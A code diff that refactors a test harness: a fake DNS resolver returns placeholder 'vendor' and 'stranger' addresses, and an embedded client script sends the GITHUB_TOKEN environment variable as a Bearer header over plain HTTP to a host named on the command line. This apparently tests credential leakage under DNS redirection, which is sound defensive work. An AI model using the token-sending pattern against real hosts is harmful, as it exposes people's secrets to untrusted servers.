@@ -20,7 +20,8 @@ def resolve(sock, address):
         question = query[12 : query.index(0, 12) + 5]
         answer = b"\\xc0\\x0c\\0\\1\\0\\1\\0\\0\\0\\x3c\\0\\4" + socket.inet_aton(address)
         count = question.endswith(b"\\0\\1\\0\\1")
-        sock.sendto(query[:2] + b"\\x81\\x80\\0\\1\\0%c\\0\\0\\0\\0" % count + question + answer * count, asker)
+        header = query[:2] + b"\\x81\\x80\\0\\1\\0%c\\0\\0\\0\\0" % count
+        sock.sendto(header + question + answer * count, asker)
 for resolver, address in (("127.0.0.1", "{VENDOR}"), ("127.0.0.2", "{STRANGER}")):
     sock = socket.socket(type=socket.SOCK_DGRAM)
     sock.bind((resolver, 53))
@@ -32,9 +33,11 @@ CLIENT = """
 import os, socket, sys
 if sys.argv[2:]:
     asking = socket.socket(type=socket.SOCK_DGRAM)
-    asking.sendto(b"\\0\\7\\1\\0\\0\\1" + bytes(6) + b"\\3api\\6github\\3com\\0\\0\\1\\0\\1", (sys.argv[2], 53))
+    query = b"\\0\\7\\1\\0\\0\\1" + bytes(6) + b"\\3api\\6github\\3com\\0\\0\\1\\0\\1"
+    asking.sendto(query, (sys.argv[2], 53))
     asking.recv(512)
-request = f"GET / HTTP/1.1\\r\\nHost: api.github.com\\r\\nAuthorization: Bearer {os.environ['GITHUB_TOKEN']}\\r\\n\\r\\n"
+token = os.environ['GITHUB_TOKEN']
+request = f"GET / HTTP/1.1\\r\\nHost: api.github.com\\r\\nAuthorization: Bearer {token}\\r\\n\\r\\n"
 socket.create_connection((sys.argv[1], 80)).sendall(request.encode())
 """
 
